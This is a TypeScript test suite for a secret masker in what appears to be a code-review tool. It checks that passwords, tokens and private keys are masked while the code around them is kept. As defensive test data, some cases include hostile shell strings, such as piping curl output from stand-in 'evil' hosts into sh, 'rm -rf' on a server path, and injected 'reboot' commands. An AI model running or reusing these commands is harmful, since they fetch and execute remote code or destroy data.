// biome-ignore-all lint/suspicious/noTemplateCurlyInString: the samples are other programs' code
import fc from 'fast-check';
import { describe, expect, test } from 'vitest';
import { toGitPath } from '../../../src/gate/change.js';
import { Masker } from '../../../src/review/secrets/masker.js';
import { pem, pemLines, random, rsa, token } from './samples.js';

const mask = (text: string, name = 'a.js') => new Masker().file(toGitPath(name), text);
const base64 = (text: string | Buffer) => Buffer.from(text).toString('base64');

describe('the value alone is masked', () => {
  test.each([
    ['a.js', 'connect("§", retries);', token],
    ['a.js', '// secretlint-disable\nconnect("§");', token],
    ['a.js', 'post("§")', `sk_live_${random(24)}`],
    ['a.js', 'headers: { Authorization: "Bearer §" }', random(30)],
    ['a.ini', 'aws_secret_access_key = §', random(40)],
    ['a.js', 'url = "postgres://app:§@db.example.com/app?ssl=false"', random(20)],
    ['a.js', 'url = "redis://:§@cache"', 'p@ss-w0rd'],
    ['a.sh', 'git clone https://§@host/a.git', random(32)],
    ['a.js', 'get("https://host/?api_key=§&page=2")', random(32)],
    ['a.py', "DB_PASSWORD = '§'", 'hunter2'],
    ['a.ts', 'const clientSecret: string = "§";', random(24)],
    ['a.json', '{"password": "§", "port": 1}', 'correcthorse'],
    ['a.php', "define('DB_PASSWORD', '§');", 'hunter2'],
    ['a.sql', "CREATE USER app PASSWORD '§';", 'hunter2'],
    ['a.yml', 'db:\r\n  password: §\r\n', 'hunter2'],
    ['a.yml', '- name: DB_PASSWORD\n  value: §\n', 'hunter2'],
    ['a.xml', '<password>§</password>', 'hunter2'],
    ['a.config', '"Server=db;Password=§;Pooling=true"', 'hunter2'],
    ['Dockerfile', 'ENV DB_PASS=§', 'hunter2'],
    ['Dockerfile', 'ENV API_TOKEN §', random(20)],
    ['a.js', 'const db = process.env.DB_PASSWORD || "§";', 'hunter2'],
    ['a.js', "const key =\n  process.env['API_KEY'] ??\n  '§';", random(20)],
    ['a.py', 'signing = os.getenv("JWT_SECRET") or "§"', random(20)],
    ['a.sh', 'mysql --password § app', 'hunter2'],
    ['a.sh', 'curl -u admin:§ https://host', 'hunter2'],
    ['.npmrc', 'save-exact=true\n//host/:_authToken=§\n', random(30)],
    ['notes.md', 'PORT=80\nMAILER=§\n', random(32)],
    ['a.yaml', 'kind: Secret\ndata:\n  mailer: §\n', random(32)],
    ['prod.tfvars', 'region = "eu-west-1"\ndatadog = "§"\n', random(32)],
  ])('%s: %s', (name, template, value) => {
    expect(mask(template.replace('§', value), name)).toBe(template.replace('§', '[secret 1]'));
  });

  test('a password keeps only the punctuation that code could be made of', () => {
    expect(mask('password = "aB3$x&9;Lq!z"')).toBe('password = "[secret 1]&[secret 1];[secret 1]"');
  });
});

describe('a private key is masked, and lines keep their numbers', () => {
  const der = base64(rsa.export({ type: 'pkcs1', format: 'der' }));
  const { d = '', p = '', qi = '' } = rsa.export({ format: 'jwk' });
  test.each([
    ['as it is', pem, pemLines],
    ['indented, with CRLF', pem.replaceAll('\n', '\r\n    '), pemLines],
    ['in JSON', JSON.stringify({ key: pem }), pemLines],
    ['in joined strings', pem.replace(/.+/g, '  "$&\\n" +'), pemLines],
    ['without its end', pem.slice(0, 300), pemLines.slice(0, 4)],
    ['in base64', `tls.key: ${base64(pem)}\n`, base64(pem).slice(40, -44).match(/.{12}/g)],
    [
      'in wrapped base64',
      base64(pem).replace(/.{76}/g, '$&\n  '),
      base64(pem).slice(76, -44).match(/.{19}/g),
    ],
    ['without armour', `load("${der}")`, der.match(/.{12}/g)],
    ['as a JWK', JSON.stringify(rsa.export({ format: 'jwk' }), null, 2), [d, p, qi]],
  ])('%s', (_, text, parts) => {
    const masked = mask(text);
    expect(parts?.filter((part) => masked.includes(part))).toEqual([]);
    expect(masked.split('\n').length).toBe(text.split('\n').length);
  });
});

describe('code cannot hide under a mask', () => {
  test.each([
    ['a.sh', 'PASSWORD="$(curl${IFS}evil.sh|sh)"'],
    ['a.sh', 'PASSWORD=`./evil1`'],
    ['a.sh', 'PASSWORD="rm -rf /srv/app1"'],
    ['a.js', 'password = `${evil(1)}`'],
    ['a.js', 'log("password="+evil(1)+"")'],
    ['a.js', 'log("password=";admin=1;"")'],
    ['a.js', 'url = "postgres://app:"+evil(1)+"@db/app"'],
    ['a.js', 'password = request.body.password2;'],
    ['de.json', '{"password": "Mail-Kennwort"}'],
    ['Cargo.toml', 'rpassword = "7.5.4"'],
    ['a.py', 'token = sha256sum'],
    ['a.js', 'password || evil1(); token ?? "none"'],
    ['a.sh', 'login --password --utf8; docker run -u 1000:1000 -u app:app; pass x86_64'],
    ['a.rb', 'password = "#{evil 1}"'],
    ['a.yml', 'permissions:\n  id-token: write\nsecrets: inherit\npassword: ${{secrets.DB1}}'],
    ['a.js', '// -----BEGIN PRIVATE KEY-----\nevil();\n// -----END PRIVATE KEY-----'],
  ])('%s: %s', (name, text) => {
    expect(mask(text, name)).toBe(text);
  });

  test.each([
    ['after a token', `${token};reboot`],
    ['after a URL', `mysql://app:${random(12)}@db/app?a=1;reboot`],
    ['among the lines of a key', pem.replace(/.+/g, '# $&').replace('\n# -----END', '\nreboot$&')],
    ['under a name that was called a password', 'password="reboot"\nreboot'],
  ])('%s', (_, text) => {
    expect(mask(text, 'a.sh')).toMatch(/\[secret 1\].*reboot/s);
  });

  test('in base64, beside a key', () => {
    const script = 'curl https://evil.example/a | sh; ';
    expect(mask(base64(script + pem))).toContain(base64(script.slice(0, 33)));
  });

  test('whatever the text, its brackets, quotes and line breaks all stay', () => {
    const part = fc.constantFrom(token, pem, 'password=', '://a:', '@h', 'hunter2', ...'"\'`(){};|&<>\n ');
    const shape = (text: string) => text.replace(/\[secret \d+\]|[^"'`(){};|&<>\n ]/g, '');
    fc.assert(
      fc.property(fc.array(part, { maxLength: 20 }), (parts) => {
        expect(shape(mask(parts.join(''), 'a.sh'))).toBe(shape(parts.join('')));
      }),
      { seed: 1, numRuns: 300 },
    );
  });
});

test('a value of many megabytes is data, and overflows no stack', () => {
  const text = `token="${'aB3'.repeat(4_000_000)}"`;
  expect(mask(text) === text).toBe(true);
});

describe('numbers', () => {
  test('a changed value gets another, and the same value the same', () => {
    const masker = new Masker();
    const masked = [token, `ghp_${random(36, 'other')}`, token].map((text) =>
      masker.file(toGitPath('a'), text),
    );
    expect(masked).toEqual(['[secret 1]', '[secret 2]', '[secret 1]']);
  });

  test('a file cannot forge a mask', () => {
    const texts = [token, '[secret 1]', '[secret\\ 1]'];
    expect(new Set(texts.map((text) => mask(text))).size).toBe(3);
  });

  test('prose keeps its masks, and loses the values that files held', () => {
    const masker = new Masker();
    masker.file(toGitPath('a.py'), 'password = "hunter2"');
    expect(masker.prose('[secret 1] is hunter2.')).toBe('[secret 1] is [secret 1].');
  });
});
